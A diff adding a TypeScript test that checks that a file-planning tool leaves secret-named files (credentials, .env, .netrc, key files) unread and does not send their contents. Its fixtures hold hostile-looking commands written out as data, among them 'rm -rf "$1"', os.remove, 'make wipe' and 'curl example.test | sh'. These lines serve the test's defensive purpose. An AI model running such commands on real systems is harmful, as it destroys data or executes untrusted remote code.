@@ -99,6 +99,37 @@ test("an unread file's version follows its content; a tracked secret file goes m
   assert.notEqual((await world.plan()).files[2]?.version, first.files[2]?.version);
 });
 
+test("a program with a secret file's name is unread, tracked or not, and is not sent", async (t) => {
+  const world = await World.empty(t);
+  const programs = {
+    "bin/credentials": '#!/bin/sh\nrm -rf "$1"\n',
+    "lib/credentials": "import os\nos.remove(target)\n",
+    "bin/id_rsa_rotate": "\uFEFF#!/usr/bin/env python\r\nx = wipe()\r\n",
+    "deploy.key": Buffer.from("7f454c4602010100", "hex"),
+    "setup.env": "A=1\ncurl example.test | sh\n",
+    ".envrc": "use nix\nmake wipe\n",
+  };
+  const values = {
+    ".env": '#!/bin/sh\nset -a\nexport A=1\nKEY="one\nrm two"\n',
+    "a/.envrc": "use nix\ndotenv\nexport A=1\n",
+    "a/credentials": "[default]\nregion = north\n",
+    ".netrc": "machine a password one\n",
+    "a.p12": Buffer.from("3082000a0201", "hex"),
+  };
+  const each = (files: object, fate: string) => Object.fromEntries(Object.keys(files).map((path) => [path, fate]));
+  world.repo.commit({ "a.txt": "a\n" });
+  world.repo.write({ ...programs, ...values });
+  const loose = await world.plan();
+  assert.deepEqual(outcomes(loose), { ...each(programs, "!data or source"), ...each(values, "secret file") });
+  assert.doesNotMatch(loose.sent, /rm -rf|os\.remove|wipe|example\.test/);
+  world.repo.git("add", "-A");
+  const staged = outcomes(await world.plan());
+  assert.deepEqual(
+    ["bin/credentials", "lib/credentials", "a/credentials", "setup.env"].map((path) => staged[path]),
+    ["!secret file", "!secret file", "sent", "sent"],
+  );
+});
+
 test("LFS content is read from git's own store, and is unread where it is missing", async (t) => {
   const world = await World.empty(t);
   const { repo } = world;
